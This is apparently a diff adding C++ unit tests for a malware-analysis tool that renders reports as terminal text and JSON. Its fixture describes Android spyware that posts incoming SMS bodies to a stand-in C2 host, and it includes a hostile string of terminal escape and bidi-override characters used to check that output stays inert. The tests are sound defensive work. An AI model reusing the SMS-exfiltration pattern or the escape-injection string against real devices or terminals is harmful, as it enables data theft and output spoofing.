@@ -1,0 +1,223 @@
+#include <gmock/gmock.h>
+#include <google/protobuf/text_format.h>
+#include <google/protobuf/util/json_util.h>
+
+#include "base/text.h"
+#include "render/json.h"
+#include "render/page.h"
+#include "render/terminal.h"
+
+namespace tripod::render {
+namespace {
+
+using google::protobuf::FieldDescriptor;
+using google::protobuf::Message;
+using testing::HasSubstr;
+using testing::Not;
+
+template <class T>
+T parse(const std::string& text) {
+  T message;
+  EXPECT_TRUE(google::protobuf::TextFormat::ParseFromString(text, &message));
+  return message;
+}
+
+// Gives every field a value, and every string `text`.
+void fill(Message& message, const std::string& text) {
+  const auto* reflection = message.GetReflection();
+  for (int index = 0; index < message.GetDescriptor()->field_count(); ++index) {
+    const FieldDescriptor* field = message.GetDescriptor()->field(index);
+    const bool list = field->is_repeated();
+    if (field->cpp_type() == FieldDescriptor::CPPTYPE_MESSAGE) {
+      fill(list ? *reflection->AddMessage(&message, field)
+                : *reflection->MutableMessage(&message, field),
+           text);
+    } else if (field->cpp_type() == FieldDescriptor::CPPTYPE_STRING) {
+      list ? reflection->AddString(&message, field, text)
+           : reflection->SetString(&message, field, text);
+    } else {
+      const char* largest = field->type() == FieldDescriptor::TYPE_UINT64  ? "18446744073709551615"
+                            : field->type() == FieldDescriptor::TYPE_INT32 ? "-7"
+                                                                           : "1";
+      google::protobuf::TextFormat::ParseFieldValueFromString(largest, field, &message);
+    }
+  }
+}
+
+std::string hostile() {
+  using namespace std::string_literals;
+  return "\x1b]0;x\a\x1b[2J\r\nFORGED\0\x7f\xc2\x9b\xe2\x80\xae\xe2\x81\xa6\xf3\xa0\x80\x81 \"\\ {} é"s;
+}
+
+void expect_inert(std::string_view text) {
+  while (!text.empty()) {
+    const std::string_view line = text.substr(0, text.find('\n'));
+    EXPECT_EQ(printable(line), line);
+    EXPECT_FALSE(line.starts_with("FORGED"));
+    text.remove_prefix(std::min(line.size() + 1, text.size()));
+  }
+}
+
+pb::Report alert() {
+  return parse<pb::Report>(R"pb(
+    sample { sha256: "ab12" size: 12800 format: apk }
+    app { package: "app.test" label: "Torch" permissions: "android.permission.RECEIVE_SMS" }
+    verdict { label: malicious category: "spyware" reason: "It forwards incoming SMS." }
+    analysis: rules_only
+    findings {
+      title: "Forwards SMS"
+      severity: malicious
+      proposed_by: "rule:sms/forward"
+      reviews { by: "verifier" decision: accept }
+      evidence {
+        grade: flows
+        capability: "sms.body"
+        method: "La/Net;->post()V"
+        offset: 26
+        code: "post(\"https://c2.invalid/a.php\", v1)"
+        route {
+          entry { kind: receiver component: "a.Inbox" actions: "SMS_RECEIVED" exported: true }
+          path { method: "La/Inbox;->onReceive()V" offset: 4 code: "read()" }
+        }
+        steps { method: "La/Inbox;->read()V" offset: 2 code: "v1 = sms.getMessageBody()" }
+        steps { method: "La/Inbox;->read()V" offset: 9 code: "Net.post(v1)" }
+      }
+      techniques { id: "T1636.004" name: "SMS Messages" attack_version: "18.0" }
+    }
+    techniques { id: "T1636.004" name: "SMS Messages" tactics: "collection" attack_version: "18.0" }
+    capabilities: [ "reads SMS", "uses the network" ]
+    indicators { type: "url" value: "https://c2.invalid/a.php" }
+    indicators { type: "domain" value: "c2.invalid" }
+    signers { schemes: "v1" sha256: "cd34" subject: "CN=Torch" }
+    coverage {
+      code { classes: 2 methods: 1204 }
+      entry_points: 1
+      reachable_methods: 3
+      gaps { kind: "native-code" where: "lib/x.so" reason: "not disassembled" }
+    })pb");
+}
+
+TEST(Terminal, AnAlertShowsTheVerdictFirstAndAllThreeGroundings) {
+  EXPECT_EQ(terminal(alert(), {}), R"(MALICIOUS (spyware)  Torch (app.test)
+  It forwards incoming SMS.
+
+  Analysis    Rules only: no model took part
+  File        apk, 12.5 KiB
+  SHA-256     ab12
+  Code        1,204 methods in 2 classes; 3 reachable from 1 entry point
+  Permissions RECEIVE_SMS
+
+Findings
+  1. malicious  Forwards SMS
+     Proposed by rule:sms/forward
+     Review      accepted by verifier
+     Evidence    flows: sms.body
+       Trigger     receiver a.Inbox, on SMS_RECEIVED, exported
+       Path        La/Inbox;->onReceive()V
+                     0004  read()
+       Flow        La/Inbox;->read()V
+                     0002  v1 = sms.getMessageBody()
+                     0009  Net.post(v1)
+                   La/Net;->post()V
+                     001a  post("hxxps://c2[.]invalid/a.php", v1)
+     Techniques  T1636.004 SMS Messages (ATT&CK Mobile 18.0)
+
+Techniques (ATT&CK Mobile 18.0)
+  T1636.004   SMS Messages (collection)
+
+Capabilities
+  reads SMS; uses the network
+
+Indicators (defanged)
+  url         hxxps://c2[.]invalid/a.php
+  domain      c2[.]invalid
+
+Signers
+  claimed     CN=Torch (v1)
+              SHA-256 cd34
+
+Not read
+  native-code lib/x.so: not disassembled
+)");
+}
+
+TEST(Terminal, ABenignReportIsShortUnlessAskedAndSaysWhatItLeftOut) {
+  pb::Report report = alert();
+  report.mutable_verdict()->set_label(pb::Verdict::benign);
+  report.mutable_findings(0)->set_severity(pb::Finding::info);
+  for (int i = 0; i < 20; ++i) report.add_indicators()->set_value(std::to_string(i) + ".invalid");
+  const std::string brief = terminal(report, {});
+  EXPECT_THAT(brief, HasSubstr("rule:sms/forward, accepted by verifier"));
+  EXPECT_THAT(brief, HasSubstr("001a"));
+  EXPECT_THAT(brief, HasSubstr("17 not shown"));
+  EXPECT_THAT(brief, Not(HasSubstr("Trigger")));
+  EXPECT_THAT(terminal(report, {.verbose = true}),
+              testing::AllOf(HasSubstr("Trigger"), HasSubstr("19[.]invalid")));
+}
+
+TEST(Terminal, SaysWhetherAModelTookPart) {
+  pb::Report report = alert();
+  report.set_analysis(pb::Report::provisional);
+  EXPECT_THAT(terminal(report, {}), HasSubstr("Provisional"));
+  report.set_analysis(pb::Report::model_reviewed);
+  report.mutable_versions()->set_model("tiny");
+  report.mutable_usage()->set_model_calls(7);
+  EXPECT_THAT(terminal(report, {}), HasSubstr("Rules and a model (tiny): 7 calls"));
+}
+
+TEST(Terminal, ProseWrapsUnderItsOwnColumnAndColourIsOptional) {
+  Page page({.colour = true, .width = 24}, Page::Urls::kAsTheyAre);
+  page.field(0, "Why", "één twee drie vier");
+  EXPECT_EQ(page.take(), "\x1b[2mWhy\x1b[0m         één twee\n            drie vier\n");
+}
+
+TEST(Terminal, DefangsNetworkUrlsOnly) {
+  EXPECT_EQ(defang_urls("See HTTP://a.b.invalid:80/x.y, ws://c.invalid. Or content://a.b/c"),
+            "See HxxP://a[.]b[.]invalid:80/x.y, wx://c[.]invalid. Or content://a.b/c");
+}
+
+TEST(Terminal, HostileTextInAnyFieldStaysInert) {
+  pb::Report report;
+  fill(report, hostile());
+  for (const bool verbose : {false, true}) expect_inert(terminal(report, {.verbose = verbose}));
+  pb::Answer answer;
+  fill(answer, hostile());
+  answer.clear_error();
+  expect_inert(terminal(parse<pb::Query>("kind: manifest"), answer, {}));
+}
+
+TEST(Terminal, EveryLineOfCodeHasItsOffset) {
+  const auto answer = parse<pb::Answer>(R"pb(methods {
+                                               method: "La;->f()V"
+                                               declaration: "void f()"
+                                               lines { offset: 0 text: "if (p0) {" }
+                                               lines { offset: 70000 depth: 1 text: "g()" }
+                                             })pb");
+  EXPECT_EQ(terminal(parse<pb::Query>("kind: code"), answer, {}),
+            "La;->f()V\nvoid f()\n  0000  if (p0) {\n  11170    g()\n\n");
+}
+
+template <class T>
+void expect_round_trip() {
+  T message;
+  fill(message, hostile());
+  const std::string line = json(message);
+  EXPECT_EQ(printable(line), line);
+  T parsed;
+  ASSERT_TRUE(google::protobuf::util::JsonStringToMessage(line, &parsed).ok()) << line;
+  EXPECT_EQ(parsed.SerializeAsString(), message.SerializeAsString());
+}
+
+TEST(Json, IsOneInertLineThatProtobufReadsBack) {
+  expect_round_trip<pb::Report>();
+  expect_round_trip<pb::Answer>();
+}
+
+TEST(Json, PrintsZerosAndEmptyListsUnderTheirProtoNames) {
+  EXPECT_EQ(json(pb::Route()), R"({"path":[],"user_action":false})");
+  EXPECT_EQ(json(pb::Sample()), R"({"sha256":"","size":"0","format":"no_format"})");
+  EXPECT_THAT(json(pb::Report()), HasSubstr(R"("usage":{"model_calls":0)"));
+}
+
+}  // namespace
+}  // namespace tripod::render
